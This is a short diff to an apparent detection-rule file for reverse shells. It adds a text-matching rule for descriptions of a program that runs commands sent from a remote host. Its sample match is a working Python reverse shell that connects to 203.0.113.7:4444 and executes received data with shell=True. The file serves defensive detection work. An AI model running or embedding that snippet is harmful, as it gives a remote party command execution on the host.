@@ -202,6 +202,15 @@ export const REVERSE_SHELL_RULES: Rule[] = [
         cue("execute*, run"),
         cue(DESTINATION, BARE_HOST, "port, socket, remote"),
       ),
+      sentence(
+        120,
+        cue(
+          { words: "send, sends, issue, issues, push, pushes, returns", after: / (?:\w{1,10} )?commands/ },
+          "commands from, commands it sends, commands received",
+        ),
+        order("run, execute", / (?:each|them|it|every|any|all|the commands|commands|whatever)\b/),
+        cue(DESTINATION, BARE_HOST, "remote host, remote server, remote operator"),
+      ),
     ],
     matches: [
       's = socket.socket()\ns.connect(("203.0.113.7", 4444))\nwhile True:\n    subprocess.run(s.recv(1024), shell=True)',
